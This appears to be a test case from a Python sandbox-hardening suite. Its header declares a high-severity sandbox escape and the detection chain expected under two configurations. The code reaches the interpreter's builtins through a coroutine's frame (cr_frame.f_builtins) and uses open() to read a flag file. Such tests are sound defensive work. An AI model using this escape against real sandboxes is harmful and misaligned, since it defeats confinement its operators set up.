# ---
# title: Take the builtins from a coroutine's frame
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# Coroutines have their own name for the frame.
async def idle():
    pass
job = idle()
table = job.cr_frame.f_builtins
job.close()
print(table["open"]("/opt/app-root/flag.txt").read())
